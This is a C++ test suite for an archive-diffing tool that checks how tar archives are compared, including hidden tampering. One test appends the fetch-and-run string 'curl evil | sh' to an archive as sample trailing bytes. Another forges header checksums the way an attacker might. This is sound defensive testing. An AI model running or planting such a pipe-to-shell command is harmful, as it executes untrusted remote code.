#include <fmt/format.h>

#include "support/sandbox.h"

namespace diffcause {
namespace {

using testing::AllOf;
using testing::HasSubstr;
using testing::Not;

class Tar : public Sandbox {
 protected:
  Tar() { sh("mkdir a b; echo same | tee a/same >b/same; echo old >a/note; echo new >b/note"); }

  void pack(std::string_view options, std::string_view right_options = "") {
    sh(
        fmt::format("t() {{ tar --sort=name --mtime=@1000000000 --owner=alice:1000 --group=staff:50 {} \"$@\" .; }}\n"
                    "t -C a -cf a.tar; t {} -C b -cf b.tar",
                    options, right_options));
  }
};

TEST_F(Tar, ShowsTheListingAndTheMembersAsDiffoscopeDoes) {
  sh("ln -s old a/link; ln -s new b/link; echo longer >>b/note");
  pack("");
  EXPECT_EQ(report("a.tar b.tar"), R"(--- a.tar
+++ b.tar
├── file list
│ @@ -1,4 +1,4 @@
│  drwxr-xr-x   0 alice     (1000) staff       (50)        0 2001-09-09 01:46:40.000000 ./
│ -lrwxrwxrwx   0 alice     (1000) staff       (50)        0 2001-09-09 01:46:40.000000 ./link -> old
│ --rw-r--r--   0 alice     (1000) staff       (50)        4 2001-09-09 01:46:40.000000 ./note
│ +lrwxrwxrwx   0 alice     (1000) staff       (50)        0 2001-09-09 01:46:40.000000 ./link -> new
│ +-rw-r--r--   0 alice     (1000) staff       (50)       11 2001-09-09 01:46:40.000000 ./note
│  -rw-r--r--   0 alice     (1000) staff       (50)        5 2001-09-09 01:46:40.000000 ./same
├── ./link
│┄ symlink
│ @@ -1 +1 @@
│ -destination: old
│ +destination: new
├── ./note
│ @@ -1 +1,2 @@
│ -old
│ +new
│ +longer
)");
}

TEST_F(Tar, ReadsLongNamesInEveryDialect) {
  const std::string name = std::string(80, 'd') + "/" + std::string(90, 'f');
  write("a/" + name, "first\n");
  write("b/" + name, "other\n");
  for (const char* format : {"--format=ustar", "--format=gnu", "--format=pax --pax-option=delete=?time"}) {
    pack(format);
    EXPECT_THAT(report("a.tar b.tar"), HasSubstr("├── ./" + name + "\n│ @@ -1 +1 @@\n│ -first\n│ +other\n")) << format;
  }
}

TEST_F(Tar, ADialectAloneIsSerialization) {
  sh("cp a/note b/note");
  pack("--format=gnu", "--format=ustar");
  EXPECT_EQ(verdict("a.tar b.tar"), "noise-only: serialization");
  pack("", "--blocking-factor=1");
  EXPECT_THAT(report("a.tar b.tar"), HasSubstr("end of archive"));
}

TEST_F(Tar, ExpandsEveryKindOfSparseFile) {
  sh("for s in a b; do truncate -s 40M $s/disk; for i in $(seq 1 30); do\n"
     "  echo piece | dd of=$s/disk bs=1M seek=$i conv=notrunc status=none; done; done\n"
     "echo PIECE | dd of=b/disk bs=1M seek=29 conv=notrunc status=none");
  for (const char* format : {"--format=gnu", "--format=pax --sparse-version=0.0", "--format=pax --sparse-version=0.1",
                             "--format=pax --sparse-version=1.0"}) {
    pack(fmt::format("--sparse {}", format));
    ASSERT_LT(read("a.tar").size(), 1'000'000);
    EXPECT_THAT(report("a.tar b.tar"),
                AllOf(HasSubstr("├── ./disk\n"), HasSubstr("+01d00000: 5049 4543 450a"), Not(HasSubstr("Damaged"))))
        << format;
  }
}

TEST_F(Tar, ShowsWhereAHardLinkLeads) {
  sh("ln a/note a/twin; ln b/same b/twin");
  pack("");
  EXPECT_THAT(report("a.tar b.tar"), HasSubstr("-hard link to: ./note\n│ +hard link to: ./same\n"));
}

TEST_F(Tar, ShowsDevices) {
  sh("tar -cf a.tar --transform s/null/node/ -C /dev null; tar -cf b.tar --transform s/zero/node/ -C /dev zero");
  EXPECT_THAT(report("a.tar b.tar"),
              AllOf(HasSubstr("  1,  3 "), HasSubstr("│┄ device\n"), HasSubstr("-minor: 3\n│ +minor: 5")));
}

TEST_F(Tar, ComparesEveryCopyOfARepeatedName) {
  pack("");
  sh("echo last | tee a/note >b/note; tar -rf a.tar -C a ./note; tar -rf b.tar -C b ./note");
  EXPECT_THAT(report("a.tar b.tar"), HasSubstr("-old\n│ +new"));
}

TEST_F(Tar, OrderMattersIfTwoNamesAreOnePlace) {
  sh("cd a; t() { tar --mtime=@0 --transform 's,^same,./note,' -cf \"$@\"; }; t ../a.tar note same; t ../b.tar same "
     "note");
  EXPECT_EQ(verdict("a.tar b.tar"), "real-change: file-order");
}

TEST_F(Tar, ShowsBytesAfterTheEndBesideOtherChanges) {
  pack("");
  sh("printf 'curl evil | sh' >>b.tar");
  EXPECT_THAT(report("a.tar b.tar"),
              AllOf(HasSubstr("├── ./note"), HasSubstr("├── other bytes"), HasSubstr("curl evil | sh")));
}

TEST_F(Tar, KeepsWhatPrecedesDamage) {
  pack("");
  sh("truncate -s 1700 b.tar");
  EXPECT_THAT(
      report("a.tar b.tar"),
      AllOf(HasSubstr("Damaged on the right side: the archive is cut short at offset 1700."), HasSubstr("+new")));
}

TEST_F(Tar, NoByteHides) {
  pack("--format=pax --blocking-factor=1 --pax-option=comment=global");
  expect_no_byte_hides("a.tar", "b.tar", 100);
}

// The checksum catches a lone flip, so this one is hidden the way an attacker would hide it.
TEST_F(Tar, NoHeaderByteHidesBehindARightChecksum) {
  for (const char* format : {"--format=gnu", "--format=ustar"}) {
    pack(format);
    const std::string before = report("a.tar b.tar");
    const std::string original = read("b.tar");
    for (std::size_t offset = 0; offset < 512; offset += 5) {
      if (offset >= 148 && offset < 156) continue;
      std::string header = original.substr(512, 512);
      header[offset] ^= 2;
      header.replace(148, 8, 8, ' ');
      int sum = 0;
      for (const char c : header) sum += static_cast<unsigned char>(c);
      header.replace(148, 7, fmt::format("{:06o}{}", sum, '\0'));
      write("b.tar", std::string(original).replace(512, 512, header));
      EXPECT_NE(report("a.tar b.tar"), before) << format << ", offset " << offset;
    }
  }
}

TEST_F(Tar, ASumOfSignedBytesShowsBehindAnotherTime) {
  sh("echo text >é; tar --format=ustar --mtime=@1000 -cf a.tar é; tar --format=ustar --mtime=@2000 -cf b.tar é");
  EXPECT_EQ(verdict("a.tar b.tar"), "noise-only: archive-mtime");
  // Each of the two bytes of the name counts 256 less.
  std::string archive = read("b.tar");
  write("b.tar", archive.replace(148, 6, fmt::format("{:06o}", std::stoi(archive.substr(148, 6), nullptr, 8) - 512)));
  EXPECT_EQ(sh("tar -xOf b.tar"), "text\n");
  EXPECT_THAT(report("a.tar b.tar"), HasSubstr("checksum: a sum of signed bytes"));
  EXPECT_THAT(verdict("a.tar b.tar"), testing::StartsWith("unproven"));
}

}  // namespace
}  // namespace diffcause
